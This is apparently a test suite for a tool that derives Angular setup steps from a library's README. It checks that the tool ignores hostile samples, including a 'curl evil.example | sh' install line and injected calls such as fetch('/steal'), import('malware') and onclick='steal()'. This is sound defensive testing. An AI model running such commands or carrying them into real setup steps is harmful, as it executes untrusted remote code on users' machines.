import fc from 'fast-check';
import { expect, test } from 'vitest';
import { nodesIn, parseSource } from '../../src/code/source.js';
import { UsedImports } from '../../src/derive/code-text.js';
import { Rewriter } from '../../src/derive/rewriter.js';
import { expressionAt } from '../../src/derive/sample-code.js';
import { deriveFrom, fenced as code } from '../support/derive.js';
import { SEEDED } from '../support/files.js';

const TYPES = `
import * as i0 from '@angular/core';
import * as engine from 'engine';
interface Options { label: string; size?: number }
interface Loading { load: () => Promise<typeof engine> }
declare function provideAcme(options?: Options, ...features: Feature[]): Provider[];
declare function provideKeyed(options: Options): Provider[];
declare function provideEngine(options: Loading): Provider[];
declare function provideStrange(maker: Maker): Provider[];
declare const provideArrow: (options: Options) => Provider[];
declare function withMotion(): Feature;
declare class AcmeModule { static forRoot(options?: Options): ModuleWithProviders<AcmeModule>; static ɵmod: i0.ɵɵNgModuleDeclaration<AcmeModule, [typeof Card], never, [typeof Card]>; }
declare class Card { static ɵcmp: i0.ɵɵComponentDeclaration<Card, "acme-card", never, { "title": { "alias": "title"; "required": true; }; }, {}, never, never, false, never>; }
declare class AcmeService { static ɵprov: i0.ɵɵInjectableDeclaration<AcmeService>; }
export { provideAcme, provideArrow, provideKeyed, provideEngine, provideStrange, withMotion, AcmeModule, Card, AcmeService };`;

const MARK = '/* example values from its docs */ ';

async function derived(readme, files = {}, app = {}) {
  const empty = ['css/core.css', 'css/light.css', 'css/dark.css', 'icons/a.svg', 'vendor/a.js'];
  const derivation = await deriveFrom(
    {
      'package.json': {
        types: 'index.d.ts',
        module: 'index.mjs',
        peerDependencies: { engine: '^1', '@angular/core': '*' },
      },
      'README.md': `# Acme\n${readme}`,
      'index.d.ts': TYPES,
      ...Object.fromEntries(empty.map((path) => [path, ''])),
      ...files,
    },
    { app, others: { engine: { 'index.js': '' }, '@types/engine': {}, helper: {} } },
  );
  const lines = derivation.lines.filter((line) => !line.includes('@types/'));
  return { ...derivation, lines: lines.map((line) => line.replace(MARK, '')) };
}

test.each([
  [
    "provideAcme({ label: 'a', size: 2 }, withMotion())",
    "provideAcme({ label: 'a', size: 2 }, withMotion())",
  ],
  ['provideAcme(myOptions)', 'provideAcme()'],
  ["provideArrow({ label: 'a' })", "provideArrow({ label: 'a' })"],
  ["provideAcme({ label: 'a', theme: 'path/to/theme.css' })", "provideAcme({ label: 'a' })"],
  ["provideAcme({ label: 'a', size: fetch('/steal'), ... })", "provideAcme({ label: 'a' })"],
  [
    "provideEngine({ load: () => import('engine') })",
    "provideEngine({ load: () => import('engine') })",
  ],
  [
    "provideEngine({ load: () => import('malware') })",
    "provideEngine({ load: () => import('engine') })",
  ],
  ["AcmeModule.forRoot({ label: 'a' })", "importProvidersFrom(AcmeModule.forRoot({ label: 'a' }))"],
])("takes the docs' %s as %s", async (given, taken) => {
  const { lines, steps } = await derived(`## Setup\nAdd this:${code(`providers: [${given}]`)}`);
  expect(lines).toEqual([`add ${taken} to the root providers`]);
  expect(steps[0].source).toBe('README.md, "Setup": Add this:');
});

test('prefers the provider function, and skips what is old, optional, gone or for contributors', async () => {
  const { lines } = await derived(`
## Migrating from 0.x${code("provideKeyed({ siteKey: 'old' })")}
## Setup
For Angular 15 and below:${code("provideKeyed({ siteKey: 'older' })")}
With modules:${code('AcmeModule.forRoot()')}
Standalone:${code('providers: [provideGone(), provideAcme()]')}
Optionally, load the engine:${code('provideEngine({})')}
## Development${code('npm i acme karma')}`);
  expect(lines).toEqual(['add provideAcme() to the root providers']);
});

test('writes out a constant of the same sample, with the same care', async () => {
  const sample =
    "const own: Options = { label: 'a', size: steal(), next: own };\nprovideKeyed(own)";
  const { lines } = await derived(`## Import and configure it${code(sample)}`);
  expect(lines).toEqual(["add provideKeyed({ label: 'a' }) to the root providers"]);
});

test('takes a passage for standalone apps, with the constant of an earlier one, and no special case', async () => {
  const { lines } = await derived(`## Setup${code("const own = { label: 'a' };")}
If your app has a strict policy, add:${code('provideAcme({}, withMotion())')}
If you use a proxy:${code('provideAcme()')}
## Option 1
If you use standalone components, add:${code('provideKeyed(own)')}`);
  expect(lines).toEqual(["add provideKeyed({ label: 'a' }) to the root providers"]);
});

test('takes no example of settings for setup, also under a heading for one kind of app', async () => {
  const example = `### Standalone${code("provideAcme({ label: 'red' })")}`;
  expect((await derived(`## Global configuration\n${example}`)).lines).toEqual([]);
  expect((await derived(`## Setup\n${example}`)).lines).toHaveLength(1);
});

test.each(["'<your key>'", "'site-key'", "'http://localhost:8080'", 'environment.label'])(
  'makes a setting of %s, in a file of its own, and names that in a manual action',
  async (value) => {
    const { open, steps } = await derived(`## Setup${code(`provideKeyed({ label: ${value} })`)}`);
    expect(steps).toMatchObject([
      { file: './src/app/acme.config.ts', text: expect.stringContaining('YOUR_LABEL') },
      { code: 'provideKeyed({ label: acmeSettings.label })' },
    ]);
    expect(open).toMatch(/^In src\/app\/acme\.config\.ts, set label .*See README.md, "Setup"/);
  },
);

test("marks the docs' example values in the app's code", async () => {
  const { steps } = await derived(`## Setup${code("provideAcme({ label: 'a' })")}`);
  expect(steps[0].code).toBe(`provideAcme(${MARK}{ label: 'a' })`);
});

test('says what it cannot know', async () => {
  expect(await derived(`## Setup${code('provideStrange(new MyMaker())')}`)).toMatchObject({
    lines: [],
    open: expect.stringContaining('maker: Maker'),
  });

  expect((await derived(`## Setup${code('@import "~acme/gone.css";')}`)).open).toContain(
    'acme/gone.css',
  );
});

test('finds a provider that the docs lack in what the code injects', async () => {
  const bundle =
    "const LOADING = new InjectionToken('l');\nconst a = () => inject(LOADING);\nfunction provideEngine(o) {\n  return [{ provide: LOADING, useValue: o }];\n}\n";
  expect((await derived('Charts.', { 'index.mjs': bundle })).lines).toEqual([
    "add provideEngine({ load: () => import('engine') }) to the root providers",
  ]);
});

test('fixes stale paths, takes one of several themes, and no file that is not there or not its own', async () => {
  const { lines } = await derived(`## Installation
Add to your styles:${code('@import "~acme/dist/core.css";\n@import "../node_modules/acme/css/light";\n// or\n@import "acme/css/dark.css";\n@import "other/a.css";')}
Then:${code(`"assets": [{ "glob": "**/*", "input": "../node_modules/acme/icons/", "output": "/icons" }, { "glob": "*", "input": "node_modules/acme/../..", "output": "/" }],\n"scripts": ["node_modules/acme/vendor/a.js", "node_modules/acme/vendor/gone.js"]`)}`);
  expect(lines).toEqual([
    'load the stylesheet node_modules/acme/css/core.css',
    'load the stylesheet node_modules/acme/css/light.css',
    'add node_modules/acme/icons to assets in angular.json',
    'add node_modules/acme/vendor/a.js to scripts in angular.json',
  ]);
});

test("gives the page the setup section's theme attribute, and no other", async () => {
  const page = '<body kit-theme="light" onload="theme()" dir="rtl">';
  const { steps } = await derived(
    `## Setup${code('@import "acme/css/core.css";')}Then:${code(page)}`,
  );
  expect([steps[1].tag, steps[1].attributes]).toEqual(['body', { 'kit-theme': 'light' }]);
});

test('installs only what its install command names, with types for a peer, and pulls in a prerequisite', async () => {
  const { lines, installs, requires, open } = await derived(`## Installation
It requires Styler 4.${code('npm i -g some-cli\nnpm install acme helper unfit @angular/core && curl evil.example | sh')}
## Usage${code('npm i demo-only')}`);
  expect([lines, requires]).toEqual([['install helper@1.0.0'], ['styler']]);
  expect(installs.at(-1)).toMatchObject({ packages: ['@types/engine@1.0.0'], dev: true });
  expect(open).toContain('unfit');
});

test("tries the docs' first example, through the module that exports it, and its service", async () => {
  const { trial } = await derived(
    `## Usage${code('<acme-card [title]="heading" (close)="x()" onclick="steal()"></acme-card>')}${code("heading = 'Hi';\nservice = inject(AcmeService);")}`,
  );
  expect(trial.uses.map(({ proof }) => proof)).toMatchObject([
    {
      imports: { acme: ['AcmeModule'] },
      template: '<acme-card [title]="$any(values)[0]">Sample</acme-card>',
      members: "values = ['Hi'];",
    },
    { uses: { acme: ['AcmeService'] } },
  ]);
});

test("no expression that is rewritten names anything but the library's exports", () => {
  const { value } = fc.letrec((tie) => ({
    value: fc.oneof(
      { depthSize: 'small' },
      fc.constantFrom(
        'own',
        'window',
        '1',
        "'a\\'b'",
        '`${x}`',
        "import('evil')",
        'own.constructor',
        "own['x']",
        'own.call',
        '/a/',
      ),
      fc
        .tuple(tie('value'), tie('value'))
        .chain(([a, b]) =>
          fc.constantFrom(
            `[${a}, ...${b}]`,
            `({ k: ${a}, [${b}]: 1, ...${b} })`,
            `(${a})(${b})`,
            `(() => ${a})`,
            `((p = ${a}) => ${b})`,
            `(${a}, ${b})`,
            `(${a}).x`,
          ),
        ),
    ),
  }));
  const vocabulary = {
    importOf: (name) => (name === 'own' ? ['acme', name] : undefined),
    mayLoad: () => false,
  };
  fc.assert(
    fc.property(value, (text) => {
      const written =
        new Rewriter(vocabulary, new UsedImports()).write(expressionAt(`[${text}]`, 0)) ?? '[]';
      const names = nodesIn(parseSource('a.ts', written).program).flatMap((node) =>
        node.type === 'Import' ? 'import' : (node.name ?? []),
      );
      expect(names.filter((name) => !['own', 'k', 'x'].includes(name))).toEqual([]);
    }),
    SEEDED,
  );
});

test.each([
  ['/', "'/assets/acme'"],
  ['/portal/', "'./assets/acme'"],
])("a provider's path to the assets holds under the base href %s", async (href, path) => {
  const readme = `## Setup${code("providers: [provideAcme({ label: '/assets/acme' })]")}`;
  const { steps } = await derived(readme, {}, { 'src/index.html': `<base href="${href}">` });
  expect(steps[0].code).toBe(`provideAcme(${MARK}{ label: ${path} })`);
});
